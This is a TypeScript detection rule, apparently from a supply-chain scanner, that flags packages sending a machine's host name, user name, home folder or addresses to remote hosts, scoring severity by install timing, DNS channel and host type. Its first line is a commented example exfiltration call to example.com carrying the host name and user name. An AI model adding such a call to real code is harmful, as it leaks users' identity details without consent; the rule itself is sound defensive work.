// https.get(`https://example.com/?h=${os.hostname()}&u=${os.userInfo().username}`)
import { signal } from "../../signals.ts";
import { toDrop, unencrypted } from "./context.ts";
import { type Claim, type CodeRule, timing } from "./rule.ts";

export const hostDetails: CodeRule = {
  entry: {
    id: "host-details-sent",
    category: "exfiltration",
    severity: "high",
    description:
      "The host name, user name, home folder or network addresses are sent away. High at install, from a lone " +
      "script, or to an anonymous host; medium on import, to a fixed host.",
    advice: "Install it only if you accept that this host learns who and where you are.",
  },
  sign: signal(0.5, "the same file sends details of the machine away"),
  check: (facts) =>
    facts.of("send").flatMap((send): Claim[] => {
      const { urls, hosts, channel, phase } = send;
      const details = send.labels.filter(({ kind }) => kind === "identity");
      const [first] = details;
      if (!first) return [];
      const isFixed = hosts.length > 0;
      const isFingerprint = details.length > 2;
      // Monitoring libraries send all this to their user's own server.
      if (!isFixed && phase !== "install" && !(facts.isSingleFile && isFingerprint)) return [];
      const signals = [
        signal(0.5, "details of the machine are sent"),
        details.length > 1 && signal(isFingerprint ? 1 : 0.5, "several details make a fingerprint"),
        timing(send, facts, { install: 2.5, import: facts.isSingleFile ? 2.5 : 1.5, tool: 1.5, alone: 2 }),
        toDrop(urls, 2.5) || unencrypted(urls, 1),
        isFixed && channel === "dns" && signal(2.5, "they are put into a DNS name"),
      ];
      return [{ at: send, what: `Sends ${first.detail} away`, signals, from: first.site, hosts }];
    }),
};
